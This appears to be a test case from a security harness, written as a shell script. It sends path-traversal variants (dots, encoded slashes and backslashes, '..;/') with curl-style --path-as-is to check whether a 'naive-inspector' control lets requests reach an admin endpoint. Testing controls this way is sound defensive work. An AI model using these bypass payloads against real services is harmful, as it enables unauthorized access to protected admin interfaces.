# title: Leave an allowed path by dots, doubled or encoded separators
# control: naive-inspector
# breach: reached:admin
addr=$(address "$API" "$MIRROR_ADDR")
urls=()
for path in ../admin %2e%2e/admin ..%2fadmin /../admin x/..%2f..%2fadmin ..%5cadmin '..;/admin'; do urls+=("https://$API/v1/$path"); done
via "$addr" --path-as-is "${urls[@]}" "https://$API/admin"
